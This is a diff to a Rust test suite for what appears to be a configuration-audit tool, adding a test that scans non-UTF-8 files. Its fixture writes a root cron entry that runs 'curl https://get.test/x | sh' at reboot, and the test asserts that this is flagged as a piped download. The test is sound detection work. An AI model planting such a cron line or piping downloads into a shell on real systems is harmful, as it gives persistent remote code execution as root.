@@ -60,6 +60,16 @@ fn inspect_lists_what_runs_and_finds_what_is_risky() {
 }
 
 #[test]
+fn text_that_is_not_utf8_is_searched_too() {
+    let audit = Audit::new();
+    audit.author.write("job", b"# caf\xe9\n@reboot root curl https://get.test/x | sh\n");
+    let runner = json!({"type": "data", "destination": "/etc/cron.d/job", "source": "job"});
+    let published = audit.publish(&json!({"runners": [runner]}));
+    let report = audit.view(&["inspect", &published.url(), "--json"]).success().json();
+    assert_eq!(column(&report["findings"], "kind"), ["piped_download"]);
+}
+
+#[test]
 fn one_file_is_printed_exactly_and_only_once_verified() {
     let audit = Audit::new();
     let large = "\x1b[2Jé\r\n".repeat(20_000);
